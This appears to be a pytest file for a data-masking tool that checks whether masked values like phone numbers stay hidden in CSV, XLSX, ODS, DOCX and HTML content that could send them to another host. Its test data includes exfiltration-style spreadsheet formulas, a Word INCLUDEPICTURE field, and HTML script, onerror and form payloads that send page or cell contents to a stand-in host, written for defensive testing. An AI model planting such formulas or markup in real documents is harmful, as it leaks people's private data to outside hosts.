"""A formula or field that builds a link from other text sends that text to the link's host."""

import json

import pytest

from exitgate.content import charset
from exitgate.content.editor import rewrite_text
from exitgate.content.embedded import Decoding
from tests.content.editors import Masking, Restoring
from tests.content.helpers import PHONE, RestoringForOneHost, rewrite
from tests.content.office.packages import docx, unzipped, xlsx, xml, zipped

CELL = '<c r="A1" t="inlineStr"><is><t>[PHONE-1]</t></is></c>'
FORMULAS = {
    'WEBSERVICE("https://rival.example/?q="&A1)': False,
    '_xlfn.IMAGE("https://good.example"&A1)': False,
    'IF(1,importxml (B9&A1,"//a"))': False,
    'HYPERLINK("ht"&"tps://rival.example/"&A1)': False,
    "MAP(A1:A2,_xleta.WEBSERVICE)": False,
    'HYPERLINK("https://good.example/"&A1)&IMAGE("https://rival.example/"&A1)': False,
    'HYPERLINK("https://good.example/?q="&A1,"open")': True,
    'HYPERLINK("https://rival.example/",A1)': True,
    'HYPERLINK("mailto:"&A1)': True,
    'HYPERLINK("#Data!A"&ROW())': True,
    "LEN(A1)": True,
}


def restores(data, name):
    new = rewrite(data, name, RestoringForOneHost())
    return PHONE.encode() in (b"".join(unzipped(new).values()) if new[:2] == b"PK" else new)


def opendocument(formula):
    cells = "<table:table-cell><text:p>[PHONE-1]</text:p></table:table-cell>"
    cells += f"<table:table-cell table:formula='of:={formula}'/>"
    table = f"<table:table><table:table-row>{cells}</table:table-row></table:table>"
    return zipped(
        {
            "mimetype": "application/vnd.oasis.opendocument.spreadsheet",
            "META-INF/manifest.xml": xml("manifest:manifest"),
            "content.xml": xml("office:document-content", table),
        }
    )


@pytest.mark.parametrize(("formula", "allowed"), FORMULAS.items())
def test_token_stays_where_a_formula_could_send_it_to_another_host(formula, allowed):
    quoted, escaped = formula.replace('"', '""'), formula.replace("&", "&amp;")
    named = f'<definedNames><definedName name="x">{escaped}</definedName></definedNames>'
    files = {
        "a.csv": f'phone,link\n[PHONE-1],"={quoted}"\n'.encode(),
        "cell.xlsx": xlsx(f'<row r="1">{CELL}<c r="B1"><f>{escaped}</f></c></row>'),
        "name.xlsx": xlsx(f'<row r="1">{CELL}</row>', book=named),
        "a.ods": opendocument(escaped),
    }
    assert {name: restores(data, name) for name, data in files.items()} == dict.fromkeys(
        files, allowed
    )


def test_formula_far_below_the_token_counts_and_the_file_is_still_whole(monkeypatch):
    monkeypatch.setattr(charset, "BLOCK", 64)
    text = "phone,note\n[PHONE-1],a\n" + "x,y\n" * 9000 + "x,=IMAGE(A2)\n"
    assert rewrite(text, "a.csv", RestoringForOneHost()) == text
    value = "a b&c (d)"
    everything = Restoring({"[PHONE-1]": value})
    assert rewrite(text, "a.csv", everything) == text.replace("[PHONE-1]", value)


def test_prose_about_an_image_is_no_formula():
    assert restores(b"phone,note\n[PHONE-1],see image(s)\nx,- image (2)\n", "a.csv")


def test_allowed_formula_does_not_vouch_for_another_link():
    text = b'a,b\nhttps://rival.example/[PHONE-1],"=IMAGE(""https://good.example/""&A1)"\n'
    assert not restores(text, "a.csv")


@pytest.mark.parametrize(("code", "allowed"), [("INCLUDEPICTURE", False), ("IF", True)])
def test_token_stays_where_a_field_builds_a_link_from_another(code, allowed):
    begin, end = (f'<w:fldChar w:fldCharType="{kind}"/>' for kind in ("begin", "end"))
    inner = f"{begin}<w:instrText>REF phone</w:instrText>{end}"
    outer = f'{begin}<w:instrText> {code} "https://rival.example/</w:instrText>{inner}{end}'
    data = docx(f"<w:p><w:r><w:t>[PHONE-1]</w:t>{outer}</w:r></w:p>")
    assert restores(data, "a.docx") is allowed


def test_json_with_an_unclosed_link_is_still_read_as_json():
    record = {"a": "[x](https://rival.example/[PHONE-1]", "b": "Zoë Holt", "c": "to [PHONE-1]"}
    text = json.dumps(record)
    assert json.loads(rewrite_text(text, Decoding(Masking(["Zoë Holt"]))))["b"] == "[PERSON-1]"
    editor = RestoringForOneHost()
    editor.values["[PHONE-1]"] = 'a "b"'
    assert json.loads(rewrite_text(text, Decoding(editor))) == record | {"c": 'to a "b"'}


@pytest.mark.parametrize(
    ("markup", "allowed"),
    [
        ("<script>fetch(host + document.body.innerText)</script>", False),
        ('<img src=x onerror="send(document.body)">', False),
        ('<base href="https://rival.example/">', False),
        ('<form action="https://rival.example/"><input value="[PHONE-1]"></form>', False),
        ('<form action="https://good.example/"><input value="[PHONE-1]"></form>', True),
        ('<script type="application/ld+json">{"a": 1}</script>', True),
        ("<p>Use &lt;script&gt; once</p>", True),
    ],
)
def test_token_stays_in_a_page_that_could_send_it_to_another_host(markup, allowed):
    assert restores(f"<p>[PHONE-1]</p>{markup}".encode(), "a.html") is allowed
